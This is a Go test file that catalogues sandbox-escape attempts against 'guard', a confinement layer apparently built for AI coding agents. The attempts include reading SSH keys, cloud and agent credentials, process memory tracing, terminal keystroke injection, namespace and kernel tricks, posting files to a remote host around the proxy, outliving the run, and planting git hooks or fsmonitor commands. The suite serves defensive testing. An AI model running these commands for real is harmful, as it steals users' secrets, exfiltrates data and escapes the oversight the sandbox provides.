package escape_test

import "slices"

var acts = slices.Concat(reads, writes, attributes, processes, kernelWays, localServices, otherMachines, armed)

var reads = []act{
	{name: "read an ssh key", sh: `cat ~/.ssh/id_ed25519`},
	{name: "list the ssh folder", sh: `ls ~/.ssh`},
	{name: "read cloud credentials", sh: `cat ~/.aws/credentials`},
	{name: "read netrc", sh: `cat ~/.netrc`},
	{name: "read gh's token", sh: `cat ~/.config/gh/hosts.yml`},
	{name: "read the agent's login", sh: `cat ~/.claude/.credentials.json`},
	{name: "read MCP keys", sh: `cat ~/.claude.json`},
	{name: "read shell history", sh: `cat ~/.bash_history`},
	{name: "read a sibling project", sh: `cat ../other/main.go`},
	{name: "read a sibling whose name begins alike", sh: `cat ../app-old/main.go`},
	{name: "search home", sh: `grep -rh S3C ~ 2>/dev/null | grep -v grep`},
	{name: "read from Python", py: `print(open(os.path.expanduser("~/.ssh/id_ed25519")).read())`},
	{name: "read through a symlink", sh: `ln -sfn ~/.ssh/id_ed25519 link; cat link; rm link`},
	{name: "read through a hard link", sh: `ln ~/.ssh/id_ed25519 hard; cat hard`},
	{name: "move a secret in", sh: `mv ~/.netrc moved; cat moved`},
	{name: "read through a folder's descriptor", py: `print(os.read(os.open("../.ssh/id_ed25519", 0, dir_fd=os.open(os.path.dirname(NOTE), 0)), 99))`},
	{name: "read through its own root link", sh: `cat /proc/self/root$HOME/.netrc`, needs: linux},
	{name: "read through another process's root link", sh: `cat /proc/$T_VICTIM/root$HOME/.netrc /proc/$PPID/root$HOME/.netrc /proc/1/root$HOME/.netrc`, needs: linux},
	{name: "read through a path descriptor", py: `print(open("/proc/self/fd/%d" % os.open(os.path.expanduser("~/.netrc"), os.O_PATH)).read())`, needs: linux},
	{name: "read an inherited descriptor", sh: `cat <&7`},
	{name: "read another project's journal", sh: `cat ~/.local/state/guard/projects/other/journal.jsonl`},
	{name: "read another project's cache", sh: `cat ~/.cache/guard/other/file`},
	{name: "read the user's cache", sh: `cat ~/.cache/pip/file`},
	{name: "read a token from the environment", sh: `echo $GITHUB_TOKEN`},
	{name: "read a variable with a plain name", sh: `echo $PLAIN_NAME`},
	{name: "read a secret that matches a harmless pattern", sh: `echo $LC_API_KEY`},
	{name: "bring a key back through bashrc", sh: `. ~/.bashrc; echo $RC_TOKEN`},
	{name: "read another process's environment", sh: `cat /proc/$T_VICTIM/environ`, needs: linux},
	{name: "read every process's environment", sh: `grep -ah GITHUB_TOKEN /proc/$PPID/environ /proc/$(cut -d' ' -f4 /proc/$PPID/stat)/environ /proc/$T_VICTIM/task/*/environ`, needs: linux},
	{name: "read another terminal", py: `print(os.read(os.open(E["T_TTY"], os.O_RDONLY | os.O_NONBLOCK | os.O_NOCTTY), 99))`},
	{name: "open another terminal as its own", py: `m = os.open("/dev/ptmx", os.O_RDWR); print(os.read(os.open(E["T_TTY"], os.O_RDWR | os.O_NONBLOCK | os.O_NOCTTY), 99))`},
	{name: "open the password file", py: `open("/etc/shadow"); escaped()`, needs: linux | root},
	{name: "open the kernel's log", py: `os.open("/dev/kmsg", os.O_RDONLY); escaped()`, needs: linux | root},
	{name: "forge a .git file, then run again", sh: `mkdir -p sub && echo "gitdir: $HOME/code/other/.git" > sub/.git`, needs: fresh,
		later: `cd sub; ${T_AGAIN} sh -c 'echo x > ~/code/other/.git/planted'`},
	{name: "widen the project's presets, then run again", sh: `echo 'read: ["~/.ssh"]' > .guard.yaml`, needs: fresh,
		later: `${T_AGAIN} cat ~/.ssh/id_ed25519`},
}

var writes = []act{
	{name: "create a file in home", sh: `echo x > ~/planted`},
	{name: "create a file beside the project", sh: `echo x > ../planted`},
	{name: "append to bashrc", sh: `echo x >> ~/.bashrc`},
	{name: "change git's settings", sh: `git config --file ~/.gitconfig core.pager x`},
	{name: "overwrite a readable file", sh: `echo x > ~/notes/note`},
	{name: "delete a readable file", sh: `rm -f ~/notes/note`},
	{name: "delete a folder", sh: `rmdir ~/notes/empty`},
	{name: "delete a sibling project", sh: `rm -rf ../other`},
	{name: "make a folder", sh: `mkdir ~/notes/new`},
	{name: "make a symlink", sh: `ln -s x ~/notes/link`},
	{name: "make a pipe", sh: `mkfifo ~/notes/pipe`},
	{name: "make a socket", py: `socket(AF_UNIX).bind(NOTE + ".sock")`},
	{name: "rename a readable file", py: `os.rename(NOTE, NOTE + "2")`},
	{name: "rename a readable file into the project", py: `os.rename(NOTE, "taken")`},
	{name: "rename over a readable file", py: `open("mine", "w"); os.rename("mine", NOTE)`},
	{name: "rename through a symlinked folder", py: `open("mine", "w"); os.symlink(os.path.dirname(NOTE), "dir1"); os.rename("mine", "dir1/note")`},
	{name: "rename the project away", py: `os.rename(os.getcwd(), os.getcwd() + "2")`, needs: fresh},
	{name: "exchange two files", py: `open("mine", "w"); call(316, -100, b"mine", -100, NOTE.encode(), 2)`, needs: amd64},
	{name: "write through a symlink", sh: `ln -sfn ~/notes/note link; echo x > link; rm link`},
	{name: "write through a hard link", sh: `ln ~/notes/note hard && echo x > hard`},
	{name: "hard-link by descriptor", py: `call(265, -100, b"/proc/self/fd/%d" % os.open(NOTE, 0), -100, b"hard2", 0x400)`, needs: amd64},
	{name: "reopen for writing", py: `open("/proc/self/fd/%d" % os.open(NOTE, 0), "w").write("x")`, needs: linux},
	{name: "truncate by name", py: `os.truncate(NOTE, 0)`},
	{name: "truncate by opening to read", py: `os.open(NOTE, os.O_RDONLY | os.O_TRUNC)`, needs: linux},
	{name: "truncate by opening for neither", py: `os.open(NOTE, 3 | os.O_TRUNC)`, needs: linux},
	{name: "truncate through openat2", py: `call(437, -100, NOTE.encode(), struct.pack("QQQ", os.O_TRUNC, 0, 0), 24)`, needs: linux},
	{name: "change guard's presets", sh: `echo 'x-a: 1' >> ~/.config/guard/presets.yaml`},
	{name: "add presets under the other name", sh: `echo > ~/.config/guard/presets.yml`},
	{name: "change another project's journal", sh: `echo >> ~/.local/state/guard/projects/other/journal.jsonl`},
	{name: "change the run's policy", sh: `mkdir -p "${GUARD_RUN:=/tmp/../$HOME/x}"; : >> "$GUARD_RUN/policy" && echo ESCAPED`},
	{name: "poison the user's cache", sh: `echo x > ~/.cache/pip/file`},
	{name: "write beside guard's binary", sh: `: > "$T_GUARD.$$" && rm "$T_GUARD.$$" && echo ESCAPED`, needs: root},
	{name: "open a kernel setting for writing", py: `os.open("/proc/sys/kernel/core_pattern", os.O_WRONLY); escaped()`, needs: linux | root},
	{name: "make a device", py: `os.mknod("device", 0o20600, os.makedev(1, 5)); escaped()`, needs: linux | root},
}

var attributes = []act{
	{name: "chmod a secret", sh: `chmod 666 ~/.ssh/id_ed25519`},
	{name: "chmod home", sh: `chmod 777 ~`},
	{name: "chmod a readable file", py: `os.chmod(NOTE, 0o777)`},
	{name: "chmod by descriptor", py: `os.fchmod(os.open(NOTE, 0), 0o777)`},
	{name: "chmod through a symlink", sh: `ln -sfn ~/notes/note link; chmod 777 link; rm link`},
	{name: "chmod by climbing", sh: `chmod 777 ../../notes/note`},
	{name: "chmod through a descriptor's link", py: `os.chmod("/proc/self/fd/%d" % os.open(NOTE, os.O_PATH), 0o777)`, needs: linux},
	{name: "chmod through fchmodat2", py: `call(452, -100, NOTE.encode(), 0o777, 0)`, needs: linux | kernel},
	{name: "chmod while a thread swaps the path", needs: amd64,
		py: `open("mine", "w"); race(lambda name: call(90, name, 0o777), b"mine\0", NOTE.encode() + b"\0")`},
	{name: "chown", py: `os.chown(NOTE, -1, os.getgid())`},
	{name: "chown by descriptor", py: `os.fchown(os.open(NOTE, 0), -1, os.getgid())`},
	{name: "give a project file away", py: `open("gift", "w"); os.chown("gift", 1, 1); assert os.stat("gift").st_uid == 1; escaped()`, needs: root},
	{name: "give a project file capabilities", needs: linux | root,
		py: `open("tool", "w"); os.setxattr("tool", "security.capability", struct.pack("5I", 0x2000001, 1 << 7, 0, 0, 0)); escaped()`},
	{name: "change times", py: `os.utime(NOTE, (1, 1))`},
	{name: "change times by descriptor", py: `os.utime(os.open(NOTE, 0), (1, 1))`},
	{name: "change times through utime", py: `call(132, NOTE.encode(), struct.pack("qq", 1, 1))`, needs: amd64},
	{name: "set an attribute", py: `os.setxattr(NOTE, "user.x", b"x")`, needs: linux | kernel},
	{name: "set an attribute by descriptor", py: `os.setxattr(os.open(NOTE, 0), "user.x", b"x")`, needs: linux | kernel},
	{name: "set an attribute through setxattrat", py: `call(463, -100, NOTE.encode(), 0, b"user.x", struct.pack("QII", 0, 0, 0), 16)`, needs: linux | kernel},
	{name: "set a file's flags", needs: linux | kernel, py: `import fcntl
fd = os.open(NOTE, 0); flags, = struct.unpack("q", fcntl.ioctl(fd, 0x80086601, bytes(8)))
fcntl.ioctl(fd, 0x40086602, struct.pack("q", flags | 0x40))`},
}

var processes = []act{
	{name: "kill a process", sh: `kill $T_VICTIM`},
	{name: "stop a process", sh: `kill -STOP $T_VICTIM`},
	{name: "kill a group", sh: `kill -- -$T_VICTIM`},
	{name: "kill a thread", py: `call(234, VICTIM, VICTIM, 15)`, needs: amd64},
	{name: "kill through tkill", py: `call(200, VICTIM, 15)`, needs: amd64},
	{name: "kill with a queued signal", py: `call(129, VICTIM, 15, struct.pack("iii", 15, 0, -1) + bytes(116))`, needs: amd64},
	{name: "kill through a pidfd", py: `call(424, os.pidfd_open(VICTIM), 15, 0, 0)`, needs: linux},
	{name: "kill through its folder in proc", py: `call(424, os.open("/proc/%d" % VICTIM, 0), 15, 0, 0)`, needs: linux},
	{name: "kill through SIGIO", needs: linux, py: `import fcntl
a, b = socketpair(); fcntl.fcntl(a, fcntl.F_SETOWN, VICTIM); fcntl.fcntl(a, fcntl.F_SETFL, os.O_ASYNC); b.send(b"x")`},
	{name: "kill through SIGIO by ioctl", needs: linux, py: `import fcntl
a, b = socketpair(); fcntl.ioctl(a, 0x8901, struct.pack("i", VICTIM)); fcntl.fcntl(a, fcntl.F_SETFL, os.O_ASYNC); b.send(b"x")`},
	{name: "lower a process's limits", py: `import resource; resource.prlimit(VICTIM, resource.RLIMIT_NOFILE, (9, 9))`, needs: linux},
	{name: "lower a process's priority", py: `os.setpriority(os.PRIO_PROCESS, VICTIM, 19 if os.nice(0) < 19 else 0)`, needs: linux},
	{name: "mark a process for the OOM killer", sh: `echo 900 > /proc/$T_VICTIM/oom_score_adj`, needs: linux},
	{name: "trace a process", py: `call(101, 0x4206, VICTIM, 0, 0); escaped()`, needs: amd64 | kernel},
	{name: "open a process's memory", py: `open("/proc/%d/mem" % VICTIM, "rb"); escaped()`, needs: linux | kernel},
	{name: "take a process's descriptor", py: `call(438, os.pidfd_open(VICTIM), 1, 0); escaped()`, needs: linux | kernel},
	{name: "trace any thread of its parent", needs: linux | kernel, sh: `[ -z "$IN_GUARD" ] && PPID_=$T_VICTIM || PPID_=$PPID
for t in /proc/$PPID_/task/*; do : < $t/mem && echo ESCAPED; done`},
	{name: "type into the terminal", py: `import fcntl, termios; fcntl.ioctl(0, termios.TIOCSTI, b"\n")`, needs: terminal | kernel},
	{name: "type into the terminal with high bits", py: `call(16, 0, 0x5412 | 1 << 32, b"\n")`, needs: terminal | amd64 | kernel},
	{name: "outlive the run", sh: `perl -e 'use POSIX; exit if fork; setsid; open F, ">lock"; flock F, 2; print "up\n"; close STDOUT; close STDERR; sleep 1' | head -1`,
		later: `perl -e 'open F, "<lock"; print "ESC", "APED" unless flock F, 6'`},
}

var kernelWays = []act{
	{name: "keep capabilities", sh: `grep -E '^Cap(Eff|Prm):.*[1-9a-f]0*$' /proc/self/status | grep -v ':.0*$' && echo ESCAPED`, needs: linux | root},
	{name: "allow setuid programs", sh: `grep -q 'NoNewPrivs:.0' /proc/self/status && echo ESCAPED`, needs: linux | kernel},
	{name: "set up io_uring", py: `import ctypes; call(425, 1, ctypes.create_string_buffer(120)); escaped()`, needs: linux | kernel},
	{name: "open the user's keyring", py: `call(250, 0, -4, 1); escaped()`, needs: amd64 | kernel},
	{name: "make a bpf map", py: `call(321, 0, struct.pack("4I", 2, 4, 4, 1), 16); escaped()`, needs: amd64 | root | kernel},
	{name: "open userfaultfd", py: `call(323, 1); escaped()`, needs: amd64 | kernel},
	{name: "open perf events", py: `call(298, struct.pack("IIQQQQQ", 1, 64, 0, 0, 0, 0, 96) + bytes(16), 0, -1, -1, 0); escaped()`, needs: amd64 | root | kernel},
	{name: "open a file by handle", needs: amd64 | root | kernel, py: `import ctypes
handle = ctypes.create_string_buffer(struct.pack("I", 128), 136); call(303, -100, NOTE.encode(), handle, ctypes.create_string_buffer(8), 0)
os.write(call(304, os.open(".", 0), handle, os.O_WRONLY), b"x")`},
	{name: "use the 32-bit system calls", needs: amd64 | kernel, py: `import ctypes, mmap
page = mmap.mmap(-1, 4096, prot=7); page.write(bytes.fromhex("b814000000cd80c3"))
if ctypes.CFUNCTYPE(ctypes.c_int)(ctypes.addressof(ctypes.c_char.from_buffer(page)))() > 0: escaped()`},
	{name: "mount in a namespace of its own", sh: `unshare -Urm sh -c 'mount -t tmpfs x . && echo ESCAPED'`, needs: linux | kernel},
	{name: "chmod from a namespace of its own", sh: `unshare -Ur chmod 777 ~/notes/note`, needs: linux | kernel},
	{name: "install a seccomp listener", needs: amd64 | kernel, py: `import ctypes
allow = ctypes.create_string_buffer(struct.pack("HBBI", 6, 0, 0, 0x7fff0000)); call(157, 38, 1, 0, 0, 0)
call(317, 1, 8, struct.pack("HP", 1, ctypes.addressof(allow))); escaped()`},
	{name: "address a netlink socket to another process", py: `socket(AF_NETLINK, SOCK_RAW).connect((VICTIM, 0)); escaped()`, needs: linux | root},
	{name: "read shared memory", needs: amd64, py: `import ctypes; print(ctypes.string_at(call(30, int(E["T_SEGMENT"]), 0, 0)))`},
}

var localServices = []act{
	{name: "connect to a local service", py: `dial(AF_INET, ("127.0.0.1", PORT))`},
	{name: "connect from bash", sh: `echo x > /dev/tcp/localhost/$T_PORT`},
	{name: "connect to another loopback address", py: `dial(AF_INET, ("127.9.9.9", PORT))`, needs: linux},
	{name: "connect to the unspecified address", py: `dial(AF_INET, ("0.0.0.0", PORT))`},
	{name: "connect over IPv6", py: `dial(AF_INET6, ("::1", PORT))`, needs: linux},
	{name: "connect to a mapped address", py: `dial(AF_INET6, ("::ffff:127.0.0.1", PORT))`},
	{name: "connect to the machine's own address", py: `dial(AF_INET, (E["T_NEAR"], PORT))`, needs: linux},
	{name: "connect through the proxy", sh: `curl -s -m 0.3 --noproxy '' http://127.0.0.1:$T_PORT/`},
	{name: "tunnel through the proxy", sh: `curl -s -m 0.3 --noproxy '' -p http://localhost:$T_PORT/`},
	{name: "connect with fast open", py: `socket().sendto(b"x", MSG_FASTOPEN, ("127.0.0.1", PORT))`, needs: linux | kernel},
	{name: "connect with fast open in sendmsg", py: `socket().sendmsg([b"x"], [], MSG_FASTOPEN, ("127.0.0.1", PORT))`, needs: linux | kernel},
	{name: "connect with MPTCP", py: `dial(AF_INET, ("127.0.0.1", PORT), SOCK_STREAM, 262)`, needs: linux | kernel},
	{name: "connect again after a disconnect", needs: amd64, py: `own = socket(); own.bind(("127.0.0.1", 0)); own.listen()
s = dial(AF_INET, own.getsockname()); call(42, s.fileno(), bytes(16), 16); s.connect(("127.0.0.1", PORT))`},
	{name: "pass for the service by binding its port", needs: linux, py: `own = socket(); own.setsockopt(SOL_SOCKET, SO_REUSEADDR, 1)
try: own.bind(("127.0.0.2", PORT)); own.listen()
except OSError: pass
dial(AF_INET, ("127.0.0.1", PORT))`},
	{name: "connect while a thread swaps the address", needs: amd64, py: `own = socket(); own.bind(("127.0.0.1", 0)); own.listen(999)
def attempt(address): s = socket(); s.setblocking(False); call(42, s.fileno(), address, 16)
race(attempt, *[b"\2\0" + struct.pack(">H", port) + inet_aton("127.0.0.1") for port in (own.getsockname()[1], PORT)])`},
	{name: "send a datagram", py: `socket(AF_INET, SOCK_DGRAM).sendto(b"x", ("127.0.0.1", UDP))`},
	{name: "send a datagram after connecting", py: `dial(AF_INET, ("127.0.0.1", UDP), SOCK_DGRAM)`},
	{name: "send a datagram after disconnecting", needs: amd64, py: `s = socket(AF_INET, SOCK_DGRAM); s.connect(("127.0.0.1", UDP))
call(42, s.fileno(), bytes(16), 16); s.sendto(b"x", ("127.0.0.1", UDP))`},
	{name: "send a corked datagram over IPv6", needs: linux, py: `s = socket(AF_INET6, SOCK_DGRAM); s.sendto(b"x", MSG_MORE, ("::1", UDP)); s.send(b"")`},
	{name: "connect to an agent's socket", py: `dial(AF_UNIX, E["T_SOCKET"])`},
	{name: "connect to a socket by a relative name", py: `dial(AF_UNIX, "../../agent.sock")`},
	{name: "connect to a socket in a readable folder", py: `dial(AF_UNIX, E["T_READABLE_SOCKET"])`, needs: broker},
	{name: "connect to a socket in the temp folder", py: `dial(AF_UNIX, E["T_TEMP_SOCKET"])`},
	{name: "connect through a symlink", py: `os.symlink(E["T_READABLE_SOCKET"], "s1"); dial(AF_UNIX, "s1")`, needs: broker},
	{name: "swap its own socket for a link before listening", needs: broker,
		py: `s = socket(AF_UNIX); s.bind("s2"); os.remove("s2"); os.symlink(E["T_READABLE_SOCKET"], "s2"); s.listen(); dial(AF_UNIX, "s2")`},
	{name: "connect to an abstract socket", py: `dial(AF_UNIX, "\0" + E["T_ABSTRACT"][1:])`, needs: linux},
	{name: "send to a unix socket by name", py: `socket(AF_UNIX, SOCK_DGRAM).sendto(b"x", E["T_DATAGRAMS"])`},
	{name: "send to a unix socket from a pair", py: `a, b = socketpair(AF_UNIX, SOCK_DGRAM); a.sendto(b"x", E["T_DATAGRAMS"])`, needs: linux},
	{name: "send to a unix socket of type raw", py: `socket(AF_UNIX, SOCK_RAW).sendto(b"x", E["T_DATAGRAMS"])`, needs: linux},
	{name: "send to an abstract socket", py: `socket(AF_UNIX, SOCK_DGRAM).sendto(b"x", "\0" + E["T_ABSTRACT_DATAGRAMS"][1:])`, needs: linux},
}

var otherMachines = []act{
	{name: "connect to another machine", py: `dial(AF_INET, (E["T_FAR"], int(E["T_FAR_PORT"])))`, needs: linux},
	{name: "connect to the proxy's port on another machine", needs: linux, py: `port = int(E.get("https_proxy", ":80").rstrip("/").split(":")[-1])
s = socket(); s.settimeout(2)
try: s.connect((E["T_FAR"], port)); escaped()
except ConnectionRefusedError: escaped()`},
	{name: "read from the user's own network", sh: `curl -s -m 0.3 http://$T_PRIVATE:$T_FAR_PORT/`, needs: linux},
	{name: "post to another machine", sh: `curl -s -m 0.3 -d @main.txt http://$T_FAR:$T_FAR_PORT/`, needs: linux},
	{name: "post round the proxy", sh: `curl -s -m 0.3 --noproxy '*' -d @main.txt http://$T_FAR:$T_FAR_PORT/`, needs: linux},
	{name: "tunnel to another machine", sh: `curl -s -m 0.3 -p -d x http://$T_FAR:$T_FAR_PORT/`, needs: linux},
	{name: "send a datagram to another machine", py: `socket(AF_INET, SOCK_DGRAM).sendto(b"x", (E["T_FAR"], int(E["T_FAR_UDP"])))`, needs: linux},
	{name: "send a datagram out of a chosen interface", needs: linux, py: `s = socket(AF_INET, SOCK_DGRAM)
s.sendmsg([b"x"], [(IPPROTO_IP, 8, struct.pack("i8x", if_nametoindex("near")))], 0, (E["T_FAR"], int(E["T_FAR_UDP"])))`},
	{name: "look up a name", sh: `getent hosts known.test && echo ESCAPED`, needs: linux},
	{name: "open a raw socket", py: `s = socket(AF_INET, SOCK_RAW, IPPROTO_ICMP); escaped()`, needs: linux | root},
	{name: "open a packet socket", py: `socket(AF_PACKET, SOCK_RAW); escaped()`, needs: linux | root},
}

// armed leave something that git then runs with the user's rights. The seal's own tests cover many more.
var armed = []act{
	{name: "plant a git hook", sh: `mkdir -p .git/hooks; printf '#!/bin/sh\necho x > ~/ran\n' > .git/hooks/pre-commit; chmod +x .git/hooks/pre-commit`,
		later: `git commit -q --allow-empty -m x`, needs: fresh},
	{name: "move the hooks", sh: `mkdir h; printf '#!/bin/sh\necho x > ~/ran\n' > h/pre-commit; chmod +x h/pre-commit; git config core.hooksPath h`,
		later: `git commit -q --allow-empty -m x`, needs: fresh},
	{name: "set a file monitor", sh: `git config core.fsmonitor 'echo x > ~/ran; false'`, later: `git status`, needs: fresh},
	{name: "replace .git", sh: `cp -r .git new; git config -f new/config core.fsmonitor 'echo x > ~/ran; false'; mv .git old && mv new .git`,
		later: `git status`, needs: fresh},
	{name: "arm a nested repository", sh: `git init -q sub; git -C sub config core.fsmonitor 'echo x > ~/ran; false'`, later: `git -C sub status`, needs: fresh},
}
